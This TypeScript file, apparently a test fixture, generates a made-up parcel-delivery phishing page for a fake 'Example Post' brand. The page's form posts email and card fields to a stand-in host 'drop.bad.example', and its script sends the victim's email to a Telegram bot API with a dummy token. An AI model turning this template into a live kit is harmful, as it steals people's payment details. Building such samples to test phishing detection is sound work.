/** What differs between two deployments of one kit. */
export interface Branding {
  brand: string
  colour: string
  /** Where stolen data goes. */
  host: string
  /** Made anew for each victim. */
  nonce: string
  botToken: string
}

const makeBotToken = (digit: string) => `${digit.repeat(9)}:${'demo'.repeat(9)}`

export const DEMO_FAMILY = 'ExampleParcel'

export const demoBranding: Branding = {
  brand: 'Example Post',
  colour: '#fc0',
  host: 'drop.bad.example',
  nonce: 'a1b2c3',
  botToken: makeBotToken('1'),
}

export const otherBranding: Branding = { ...demoBranding, brand: 'Sample Mail', botToken: makeBotToken('2') }

/** A made-up kit that asks for a delivery fee. It works nowhere: its hosts are reserved names. */
export function renderParcelKit({ brand, colour, host, nonce, botToken }: Branding): string {
  return `<!doctype html>
<html><head><meta charset="utf-8"><title>${brand}: parcel on hold</title>
<style>.pk-strip { background: ${colour} }</style></head>
<body>
<div class="pk-strip"><img src="https://${host}/logo.png" alt="${brand} logo"></div>
<div class="pk-sheet" id="v${nonce}">
  <h1>${brand} could not deliver your parcel</h1>
  <ol class="pk-steps"><li>Sent</li><li>Held</li><li>Delivered</li></ol>
  <form method="post" action="https://${host}/gate/collect.php?key=${nonce}" id="feeform">
    <input type="hidden" name="victim" value="${nonce}">
    <label>Email <input type="email" name="rcpt_email" required></label>
    <label>Card <input type="text" name="rcpt_card" maxlength="19"></label>
    <button type="submit" class="pk-go">Pay the fee</button>
  </form>
</div>
<script>
  var chat = -1001;
  document.getElementById("feeform").addEventListener("submit", function (event) {
    var text = "${brand} " + new FormData(event.target).get("rcpt_email");
    fetch("https://api.telegram.org/bot${botToken}/sendMessage?chat_id=" + chat, { method: "POST", body: text });
  });
</script>
</body></html>`
}
